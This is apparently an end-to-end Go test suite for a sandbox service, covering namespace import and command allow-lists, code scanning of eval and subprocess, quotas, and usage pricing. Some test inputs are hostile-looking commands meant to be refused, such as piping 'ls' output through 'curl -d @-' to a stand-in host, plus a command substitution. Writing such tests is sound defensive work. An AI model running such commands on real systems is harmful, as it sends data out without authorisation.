package e2e

import (
	"fmt"
	"io"
	"math"
	"net/http"
	"strconv"
	"strings"
	"testing"
	"time"

	"github.com/sandbar-edge/sandbar/internal/rig"
)

func TestANamespaceRunsOnlyWhatItsListsAndItsScanAllow(t *testing.T) {
	a := start(t)
	b := newBox(a, t, "ana")
	refused := func(route, body, why string) {
		t.Helper()
		expect(t, b.do(403, "POST", route, body).Has("code", "policy_denied").Get("detail"), why)
	}
	a.Do(200, "PUT /v1/namespaces/default", `{"allowImports": ["node:fs", "json"], "allowCommands": ["python3", "ls"]}`)
	b.write("own.js", "module.exports = 1")
	b.write("tool.py", "import json.tool\nimport socket")
	b.gives("require('fs/promises'); require('./own.js')", "1")
	b.gives("require('cry' + 'pto')", "!exception: allowImports")
	refused("/run", cell("\nimport 'node:crypto'"), `code:2: "node:crypto" is not in the namespace's allowImports`)
	refused("/run", cell("1", `"modules": {"a.js": "require('os')"}`), "a.js:1")
	refused("/exec", command("cd x && ls | curl -d @- a.test"), `"curl" is not in the namespace's allowCommands`)
	refused("/processes", `{"argv": ["/tmp/ls"]}`, `"/tmp/ls"`)
	refused("/exec", command("$(ls)"), "made at run time")
	refused("/exec", command("python3 tool.py"), `tool.py:2: "socket"`)
	refused("/run", cell("\n!curl a.test", inPython), `code:2: "curl"`)
	b.do(409, "POST", "/exec", command("ls; python3 -c 'import json'")) // for want of a VM
	b.do(409, "POST", "/run", cell("from lib.mine import x", inPython, `"modules": {"lib/mine.py": "x = 1"}`))
	home := newBox(a, t, "home", `"home": "workspace"`)
	home.write("tool.py", "import socket")
	expect(
		t,
		home.do(403, "POST", "/exec", `{"command": "python3 tool.py", "cwd": "/home/user"}`).Get("detail"),
		"tool.py:1",
	)

	const risky = "globalThis.ran = eval('2')"
	a.Do(200, "PUT /v1/namespaces/default", `{"scan": "block"}`)
	refused("/run", cell(risky), "code:1: eval runs code that is made at run time")
	a.Do(403, "POST /v1/run", cell(risky))
	b.gives("globalThis.ran ?? 'eval(1)'", `"eval(1)"`)
	a.Do(200, "POST /v1/policy/scan", `{"language": "Python", "code": "import subprocess"}`).
		Has("refused", "true", "findings.0", "code:1: subprocess starts a process")
	a.Do(200, "PUT /v1/namespaces/default", `{"scan": "warn"}`)
	b.gives(risky, "2")
	a.Do(200, "GET /v1/audit?sandbox=ana&limit=1", "").
		Has("events.0.findings.0", "code:1: eval runs code that is made at run time")
}

func TestQuotasHoldOneNamespaceAndNoOther(t *testing.T) {
	admin := start(t)
	acme, _ := grant(admin, `{"namespace": "acme"}`)
	until := func(status int, setting, route, body string) rig.Reply {
		t.Helper()
		admin.Do(200, "PUT /v1/namespaces/acme", setting)
		var reply rig.Reply
		rig.Eventually(t, setting, func() bool {
			reply = acme.Try(route, body)
			return reply.Status == status
		})
		if other := admin.Try(route, body); other.Status/100 != 2 {
			t.Errorf("another namespace got %s", other.Body)
		}
		return reply
	}
	limited := until(429, `{"requestsPerSecond": 2}`, "POST /v1/run", cell("1"))
	expect(t, limited.Body+limited.Header.Get("Retry-After"), "requestsPerSecond", "\n1")
	until(200, `{"requestsPerSecond": 2}`, "POST /v1/run", cell("1"))

	admin.Do(200, "PUT /v1/namespaces/acme", `{"maxStoredMb": 1}`)
	acme.Do(204, "PUT S/a/files?path=f", noise(1, 700<<10))
	acme.Do(413, "PUT S/b/files?path=f", noise(2, 700<<10)).Has("code", "quota_exceeded")
	acme.Do(413, "POST S/a/fork", `{"name": "c"}`)
	acme.Do(413, "POST S/a/snapshots", "{}")
	acme.Do(204, "PUT S/a/files?path=f", noise(1, 400<<10))
	snapshot := acme.Do(201, "POST S/a/snapshots", "{}").Get("id")
	acme.Do(204, "DELETE S/a/files?path=f", "")
	acme.Do(200, "GET /v1/usage", "").Has("storedBytes", "409600")
	acme.Do(204, "DELETE S/a/snapshots/"+snapshot, "")
	until(204, `{"maxStoredMb": 1}`, "PUT S/b/files?path=f", noise(2, 700<<10))

	admin.Do(200, "PUT /v1/namespaces/acme", `{"cpuMsPerMinute": 300}`)
	acme.Run("a", "await new Promise(r => setTimeout(r, 600))")
	expect(t, acme.Run("a", "for (;;);").Get("error.message"), "300 ms")
	expect(
		t,
		until(429, `{"cpuMsPerMinute": 300}`, "POST S/a/run", cell("for (;;);", `"cpuMs": 500`)).Body,
		"cpuMsPerMinute",
	)
	acme.Do(200, "GET S/b/files?path=f", "")
}

func TestUsageIsMeteredAndPricedAndWaitingCostsNoProcessorTime(t *testing.T) {
	a, internet := startOutward(t)
	port := internet.Secure(http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		io.Copy(io.Discard, r.Body)
		time.Sleep(1200 * time.Millisecond)
		w.Write(make([]byte, 200_000))
	}))
	a.Do(
		200,
		"PUT /v1/namespaces/default",
		`{"rates": {"currency": "EUR", "cpuHour": 3600, "egressGb": 1024, "memoryGbHour": 1, "storedGbMonth": 1}}`,
	)
	b := newBox(a, t, "ana", `"network": {"preset": "open"}`)
	b.write("f", strings.Repeat("x", 5000))
	a.Do(204, "PUT S/bo/files?path=f", "1234567")
	b.gives(
		fmt.Sprintf(
			"(await (await fetch('https://api.test:%d/', {method: 'POST', "+
				"body: new Uint8Array(1 << 20)})).arrayBuffer()).byteLength",
			port,
		),
		"200000",
	)
	b.do(204, "PUT", "/files?path=empty", "")
	used := b.do(200, "GET", "/usage", "").Has("runs", "1", "storedBytes", "5000", "cost.currency", "EUR")
	number := func(path string) float64 {
		n, _ := strconv.ParseFloat(used.Get(path), 64)
		return n
	}
	for path, limits := range map[string][2]float64{
		"cpuMs": {0.1, number("wallMs") - 1000}, "egressBytes": {1 << 20, 1<<20 + 20_000},
		"ingressBytes": {200_000, 220_000}, "cost.egress": {1, 1.02},
		"cost.cpu": {number("cpuMs") / 1001, number("cpuMs") / 999}, "memoryByteSeconds": {100_000, 1 << 32},
		"storedByteSeconds": {5000, 5000 * 600},
	} {
		if n := number(path); n < limits[0] || n > limits[1] {
			t.Errorf("%s is %v, outside %v", path, n, limits)
		}
	}
	if sum := number("cost.cpu") + number("cost.egress") + number("cost.memory") +
		number("cost.storage"); math.Abs(sum-number("cost.total")) > 1e-9 {
		t.Error(used.Body)
	}
	a.Do(200, "GET /v1/usage", "").Has("storedBytes", "5007", "egressBytes", used.Get("egressBytes"))
	b.do(204, "DELETE", "", "")
	a.Do(200, "GET /v1/usage", "").Has("storedBytes", "7", "runs", "1", "egressBytes", used.Get("egressBytes"))
	a.Do(200, "GET /v1/usage?namespace=acme", "").Has("runs", "0", "cost.total", "0")
}
